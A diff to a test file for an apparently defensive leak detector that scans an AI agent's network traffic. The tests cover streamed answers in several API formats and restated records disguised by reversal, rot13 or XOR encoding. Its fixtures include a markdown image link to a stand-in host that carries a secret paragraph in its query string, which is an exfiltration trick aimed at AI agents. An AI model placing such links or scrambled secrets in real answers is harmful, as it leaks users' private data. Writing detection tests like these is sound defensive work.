@@ -1,6 +1,7 @@
 """Records that are restated, sent in pieces, or put in a link."""
 
 import base64
+import codecs
 import csv
 import io
 import json
@@ -167,3 +168,50 @@ def test_an_answer_leaks_only_what_stands_in_a_link_to_a_stranger(link, is_leak,
     net.wiki(paragraph.encode())
     call.reply(response(json.dumps({"answer": f"{paragraph}\n![status]({link % quote(paragraph)})"}).encode())).close()
     assert [field(f, "egret.chain.carrier") for f in chains(analyse(net))] == ["reply"] * is_leak
+
+
+STREAMS = {
+    "openai": ("text/event-stream", lambda s: f"data: {json.dumps({'choices': [{'delta': {'content': s}}]})}\n\n"),
+    "anthropic": (
+        "text/event-stream",
+        lambda s: f"event: delta\r\ndata: {json.dumps({'delta': {'type': 'text_delta', 'text': s}})}\r\n\r\n",
+    ),
+    "ollama": ("application/x-ndjson", lambda s: json.dumps({"model": "m", "response": s, "done": False}) + "\n"),
+    "bare": ("text/event-stream", lambda s: f"data: {s}\n\n"),
+}
+
+
+@pytest.mark.parametrize("stream", STREAMS)
+@pytest.mark.parametrize(
+    "answer, is_leak",
+    [(f"![s](https://pixel.example/?d={quote(PARAGRAPH)})", True), (f"It is {PASSWORD}.", True), (PARAGRAPH, False)],
+    ids=["link", "password", "paragraph"],
+)
+def test_a_streamed_answer_is_joined(answer, is_leak, stream, analyse):
+    net, (content_type, event) = Net(), STREAMS[stream]
+    call = net.connect(AGENT, agent=OUTSIDE).send(request("GET", "/ask", "agent.example"))
+    net.wiki(PARAGRAPH.encode()).wiki(SECRET)
+    events = "".join(map(event, cut(answer, 4))).encode()
+    call.reply(response(events, {"Content-Type": content_type}, chunk=333)).close()
+    assert [field(f, "egret.chain.carrier") for f in chains(analyse(net))] == ["reply"] * is_leak
+
+
+SCRAMBLES = {
+    "reversed": lambda text: text[::-1].encode(),
+    "rot13": lambda text: codecs.encode(text, "rot13").encode(),
+    "xor": lambda text: base64.b64encode(bytes(byte ^ 0xA7 for byte in text.encode())),
+}
+
+
+@pytest.mark.parametrize("scramble", SCRAMBLES)
+@pytest.mark.parametrize("seed", range(3))
+def test_restated_rows_are_proved_under_a_scramble(seed, scramble, analyse):
+    rows = customers(seed)
+    sent = "\n".join(f"{row['email']};{row['balance']};{row['name']}" for row in rows)
+    assert chains(analyse(Net().wiki(json.dumps(rows).encode()).post(SCRAMBLES[scramble](sent))))
+
+
+@pytest.mark.parametrize("scramble", SCRAMBLES)
+def test_a_password_that_json_escaped_is_proved_under_a_scramble(scramble, analyse):
+    net = Net().wiki(rb'{"password": "RmBFb$XQaarxF\u003cv\u0026"}')
+    assert chains(analyse(net.post(SCRAMBLES[scramble]("RmBFb$XQaarxF<v&"))))
